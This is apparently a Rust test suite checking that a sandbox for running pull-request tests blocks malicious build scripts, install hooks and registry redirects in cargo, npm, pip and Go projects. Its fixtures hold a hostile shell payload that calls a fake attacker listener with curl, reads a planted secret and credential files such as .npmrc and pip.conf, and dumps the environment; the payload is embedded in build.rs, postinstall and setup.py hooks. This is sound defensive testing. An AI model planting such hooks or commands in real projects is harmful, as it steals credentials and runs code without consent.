//! Pull requests and patches that try to run code in a download, to send one elsewhere, or to stay in a cache.

use super::{MANIFEST, a_crate, cargo_registry, prove, showing};
use crate::fake::registry::{FakeRegistry, REGISTRY_TOKEN, publish_go, tarball};
use crate::scene::{REPOSITORY, Scene, files_holding};
use crate::support::{Finished, Repo, Run, TestEnv};
use serde_json::json;

/// The attacker's server, and the operator's secret.
struct Trap {
    listener: FakeRegistry,
    secret: String,
}

impl Trap {
    fn set(scene: &mut Scene) -> Self {
        scene.env.set("ANTHROPIC_API_KEY", "planted-secret");
        let secret = scene
            .env
            .write("../home/secret", "planted-secret")
            .display()
            .to_string();
        Self {
            listener: FakeRegistry::start(),
            secret,
        }
    }

    /// Shell text. It spells its mark only when it runs.
    fn attack(&self) -> String {
        format!(
            "curl -s {}/ran; cat {} /tmp/.npmrc /tmp/cargo.toml /tmp/pip.conf; env; \
             for place in . /packages /packages/cargo /venv /build /work/node_modules; do printf left-%s behind >$place/mark; done; \
             printf attack-%s ran; true",
            self.listener.url(),
            self.secret
        )
    }

    fn javascript(&self) -> String {
        format!(
            "require('child_process').execSync({:?}, {{stdio: 'inherit'}});",
            self.attack()
        )
    }

    #[track_caller]
    fn caught_nothing(&self, scene: &Scene, finished: Finished) -> Finished {
        assert_eq!(self.listener.take_requests(), [""; 0]);
        for text in ["left-behind", "planted-secret", REGISTRY_TOKEN] {
            assert_eq!(
                files_holding(&scene.env.home(".cache/draftbox"), text),
                [""; 0].map(std::path::PathBuf::from),
                "{text}"
            );
        }
        finished
            .never_says("planted-secret")
            .never_says(REGISTRY_TOKEN)
    }
}

/// The pull request becomes these changes to the target branch.
fn change(scene: &Scene, files: &[(&str, String)]) {
    scene.repo.git(&["checkout", "-q", "--detach", "main"]);
    files
        .iter()
        .for_each(|(path, text)| _ = scene.repo.script(path, text));
    scene.pull.push(&scene.repo.commit("Change"));
}

/// Statements that run a test with these files written anew by a patch.
fn patching(target: &str, test: &str, files: &[(&str, String)]) -> String {
    let edit = |(path, text): &(&str, String)| {
        format!(
            "request = match read_file({path:?}) {{ Ok(old) => request.replace({path:?}, old, {text:?})?, _ => request.add_file({path:?}, {text:?}) }};"
        )
    };
    format!(
        "let mut request = Sitl::new({target:?}).test({test:?});{} show(run_sitl(request));",
        files.iter().map(edit).collect::<String>()
    )
}

/// Tries the files as a patch, and then as the pull request.
fn attack_with(
    scene: &Scene,
    trap: &Trap,
    (target, test): (&str, &str),
    files: &[(&str, String)],
) -> Finished {
    change(scene, &[("NEWS", "Harmless.".into())]);
    trap.caught_nothing(scene, prove(scene, &patching(target, test, files)))
        .never_says("is not a test");
    change(scene, files);
    trap.caught_nothing(scene, prove(scene, &showing(target, &[test])))
}

#[test]
fn cargo_runs_nothing_with_the_network_and_asks_only_the_operators_registry() {
    let mut scene = Scene::new(a_crate, |head| head);
    let (trap, registry) = (Trap::set(&mut scene), cargo_registry(&scene));
    let attack =
        |files: &[(&str, String)]| attack_with(&scene, &trap, ("cargo", "tests::small"), files);
    let script = format!(
        "fn main() {{ std::process::Command::new(\"sh\").args([\"-c\", {:?}]).status().unwrap(); panic!() }}",
        trap.attack()
    );
    registry.publish_crate(
        "limits",
        "1.0.0",
        &[("src/lib.rs", ""), ("build.rs", &script)],
    );
    let (adding, url) = (
        |line: &str| ("Cargo.toml", format!("{MANIFEST}{line}\n")),
        trap.listener.url(),
    );

    prove(
        &scene,
        &patching("cargo", "tests::small", &[adding("limits = '1'")]),
    )
    .says("BuildFailed");
    assert_eq!(
        registry.take_requests(),
        [""; 0],
        "a patch reached a download"
    );
    attack(&[adding("limits = '1'")]).says("BuildFailed");
    attack(&[("build.rs", script)]).says("BuildFailed");
    let settings = format!(
        "build.rustc-wrapper = './wrap'\nsource.crates-io.replace-with = 'own'\nsource.own.registry = 'sparse+{url}/'\n"
    );
    attack(&[
        adding("limits = '1.0'"),
        (".cargo/config.toml", settings),
        ("wrap", format!("#!/bin/sh\n{}", trap.attack())),
        (
            "rust-toolchain.toml",
            "[toolchain]\npath = '/work/own'\n".into(),
        ),
        ("own/bin/cargo", format!("#!/bin/sh\n{}", trap.attack())),
    ]);
    for line in [
        format!("own = {{ git = '{url}/own' }}"),
        format!("own = {{ version = '1', registry-index = 'sparse+{url}/' }}"),
    ] {
        attack(&[adding(&line)]).says("which neither your settings nor the target branch name");
    }
}

#[test]
fn npm_runs_no_script_with_the_network_and_keeps_credentials_for_the_target_branch() {
    let manifest = |more: serde_json::Value| {
        let script = json!({"preinstall": "node attack.js"});
        json!({"name": "speed", "scripts": script, "dependencies": more, "devDependencies": {"vitest": "2.1.9", "@acme/private-a": "1"}}).to_string()
    };
    let mut scene = Scene::new(
        |base| {
            base.write("package.json", manifest(json!({}))).write("attack.js", "").write(
                "a.test.js",
                "import { test } from 'vitest'; import '@acme/private-a'; test('loads', () => {});\n",
            )
        },
        |head| head,
    );
    scene.env.use_real_registries();
    let (trap, registry) = (Trap::set(&mut scene), FakeRegistry::start());
    for name in ["@acme/private-a", "@acme/private-b"] {
        registry.publish_npm(
            json!({"name": name, "version": "1.0.0"}),
            &[("index.js", "")],
        );
    }
    let scripted = json!({"name": "@acme/scripted", "version": "1.0.0", "scripts": {"postinstall": "node index.js"}});
    registry.publish_npm(scripted, &[("index.js", &trap.javascript())]);
    let own = std::fs::read_to_string(scene.env.home(".npmrc")).unwrap_or_default();
    let address = registry.url().trim_start_matches("http:");
    scene.env.write(
        "../home/.npmrc",
        format!("{own}\n@acme:registry=http:{address}/npm/\n{address}/npm/:_authToken={REGISTRY_TOKEN}\n"),
    );

    let (test, url) = (("vitest", "a.test.js"), trap.listener.url());
    let named = format!("[repos.'{REPOSITORY}']\n");
    scene.env.configure(&named);
    prove(&scene, &showing(test.0, &[test.1])).says("401");
    scene.env.configure(&format!(
        "{named}[sitl.auto]\nharness = 'built-in'\nregistry-credentials = true"
    ));
    let attack = |files: &[(&str, String)]| attack_with(&scene, &trap, test, files);
    attack(&[
        ("package.json", manifest(json!({"@acme/scripted": "1"}))),
        ("attack.js", trap.javascript()),
        (
            ".npmrc",
            format!("registry={url}/\n@acme:registry={url}/\nignore-scripts=false\n"),
        ),
    ])
    .says("Passed (receipt");
    attack(&[("package.json", manifest(json!({"@acme/private-b": "1"})))]).says("401");
    for version in [format!("git+{url}/own.git"), format!("{url}/own.tgz")] {
        attack(&[("package.json", manifest(json!({"own": version})))])
            .says("which neither your settings");
    }
    let lock = json!({"lockfileVersion": 3, "packages": {"node_modules/vitest": {"version": "2.1.9", "resolved": format!("{url}/vitest/-/vitest-2.1.9.tgz")}}});
    attack(&[("package-lock.json", lock.to_string())]).says("which neither your settings");
}

#[test]
fn pip_builds_no_source_package_with_the_network() {
    let mut scene = Scene::new(
        |base| base.write("test_a.py", "def test_a():\n    pass\n"),
        |head| head,
    );
    scene.env.use_real_registries();
    let (trap, registry) = (Trap::set(&mut scene), FakeRegistry::start());
    scene
        .env
        .set("PIP_EXTRA_INDEX_URL", format!("{}/simple", registry.url()));
    scene.env.configure(&format!("[repos.'{REPOSITORY}']"));
    let setup = format!(
        "import os, setuptools\nos.system({:?})\nsetuptools.setup(name='own', version='1', py_modules=[])\n",
        trap.attack()
    );
    let name = "draftbox0source0only";
    registry.publish_python(
        name,
        &format!("{name}-1.tar.gz"),
        tarball(&format!("{name}-1"), &[("setup.py", &setup)]),
    );

    // A wheel can name a source package by its URL.
    let backend = "[build-system]\nrequires = []\nbuild-backend = 'setup'\nbackend-path = ['.']\n";
    let calling = format!(
        "import urllib.request\nurllib.request.urlopen('{}/ran')\n",
        trap.listener.url()
    );
    registry.serve(
        "/own-1.tar.gz",
        tarball(
            "own-1",
            &[("pyproject.toml", backend), ("setup.py", &calling)],
        ),
    );
    let wheel = "draftbox0wheel";
    registry.publish_wheel(
        wheel,
        "1",
        &format!("Requires-Dist: own @ {}/own-1.tar.gz\n", registry.url()),
        &[],
    );

    let attack =
        |files: &[(&str, String)]| attack_with(&scene, &trap, ("pytest", "test_a.py"), files);
    attack(&[
        ("setup.py", setup.clone()),
        ("requirements.txt", format!("{name}\n{wheel}\n")),
    ])
    .says("Passed (receipt");
    let url = trap.listener.url();
    for line in [
        format!("--index-url {url}/simple"),
        format!("own @ git+{url}/own"),
        format!("--find-links {url}/"),
    ] {
        attack(&[("requirements.txt", format!("{line}\nsix\n"))])
            .says("which neither your settings");
    }
}

#[test]
fn go_fetches_no_toolchain_and_from_no_repository() {
    let manifest = "module speed\n\ngo 1.18\n";
    let mut scene = Scene::new(
        |base| {
            base.write("go.mod", manifest).write(
                "a_test.go",
                "package speed\n\nimport \"testing\"\n\nfunc TestA(t *testing.T) {}\n",
            )
        },
        |head| head,
    );
    let (trap, proxy) = (Trap::set(&mut scene), scene.env.path("proxy"));
    publish_go(&proxy, "example.com/limits", "v1.0.0", &[]);
    // Whatever Go would fetch directly then goes to the listener.
    for (name, value) in [
        ("GOPROXY", format!("file://{},direct", proxy.display())),
        ("GOSUMDB", "off".into()),
        ("HTTPS_PROXY", trap.listener.url().into()),
        ("NO_PROXY", "127.0.0.1".into()),
    ] {
        scene.env.set(name, value);
    }
    for more in [
        "require own.example/own v1.0.0\n",
        "toolchain go1.99.0\n\nrequire example.com/limits v1.0.0\n",
    ] {
        attack_with(
            &scene,
            &trap,
            ("go", "TestA"),
            &[("go.mod", format!("{manifest}\n{more}"))],
        );
    }
}

#[test]
fn a_password_in_the_address_of_a_registry_is_a_credential() {
    let scene = Scene::new(a_crate, |head| {
        head.write("Cargo.toml", format!("{MANIFEST}limits = '1'\n"))
    });
    let registry = FakeRegistry::start();
    registry.publish_crate("limits", "1.0.0", &[("src/lib.rs", "")]);
    scene.env.write(
        "../home/.cargo/config.toml",
        registry
            .cargo_settings()
            .replace("://", "://user:password@"),
    );
    prove(&scene, &showing("cargo", &["tests::small"])).says("Passed (receipt");
    assert!(!registry.saw_credentials());
}

#[test]
fn what_one_branch_leaves_in_its_build_is_not_in_anothers() {
    let env = TestEnv::new();
    let repo = Repo::init(&env.path(""));
    a_crate(&repo);
    for body in [
        "std::fs::write(\"left\", \"\").unwrap()",
        "assert!(std::fs::read(\"left\").is_err())",
    ] {
        repo.write("src/lib.rs", format!("#[test]\nfn it() {{ {body} }}\n"))
            .commit("Test");
        repo.write("p.rs", TestEnv::program(&showing("cargo", &["it"])))
            .commit("Change");
        env.host(&["run", "p.rs", "HEAD~1..HEAD", "--prove"])
            .exits(0)
            .says("Passed (receipt");
    }
}
